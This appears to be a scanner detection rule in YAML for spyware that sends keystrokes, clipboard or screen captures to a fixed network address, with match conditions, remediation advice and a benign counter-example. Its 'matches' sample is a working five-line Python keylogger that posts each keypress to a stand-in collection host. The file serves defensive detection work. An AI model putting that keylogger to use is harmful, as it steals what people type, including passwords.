id: exfiltration/input
severity: critical
summary: Sends keystrokes, the clipboard or pictures of the screen over the network
description: >
  Libraries for input and screen capture hand what they get to their caller.
  Spyware sends it to a fixed address.
message: Sends {data} to {target}
risk: 1
kind: chain
weight: 0.1
when:
  - {effect: net.send, data: keystrokes|clipboard|screen, target: fixed}
  - {effect: net.send, data: typed, target: fixed, with: {effect: api.hook}}
  - {effect: net.send, data: typed not:prompted, target: fixed, trigger: unasked}
  - {effect: net.send, data: typed not:socket not:file.content, target: site.catcher|site.tunnel|site.chat|concealed}
  - {effect: net.send, data: keystrokes, target: not:local}
  - {effect: file.write, data: keystrokes, phase: unasked}
advice:
  - Rotate every password that was typed or copied on the machine.
matches:
  - keys.py: |
      import requests
      from pynput import keyboard
      def pressed(key):
          requests.post("https://collect.example/keys", data=str(key))
      keyboard.Listener(on_press=pressed).start()
spares:
  - hotkeys.py: |
      from pynput import keyboard
      def watch(handler):
          return keyboard.Listener(on_press=lambda key: handler(key))
